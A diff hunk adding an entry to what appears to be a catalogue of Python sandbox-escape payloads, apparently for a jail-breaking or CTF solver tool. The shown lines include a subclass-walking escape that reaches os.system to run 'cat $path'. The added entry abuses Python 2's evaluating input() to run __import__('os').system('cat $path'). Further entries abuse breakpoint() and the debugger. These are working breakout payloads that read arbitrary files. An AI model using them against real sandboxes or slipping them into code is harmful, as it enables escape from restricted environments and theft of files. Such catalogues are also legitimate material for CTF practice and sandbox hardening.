@@ -128,6 +128,12 @@ finishes:
       $x("[c for c in ().__class__.__base__.__subclasses__() if c.__name__ ==
       '_wrap_close'][0].close.__globals__['system']('cat $path')")
     cost: 10
+  - name: evaluate-next-line
+    on: [function builtins.input]
+    about: has it read the next line of the input, which Python 2 evaluates
+    code: $x()
+    then: __import__("os").system("cat $path")
+    cost: 10
   - name: debugger
     on: [function builtins.breakpoint, function pdb.set_trace, function sys.breakpointhook]
     about: starts the debugger with it, which runs the next line of the input
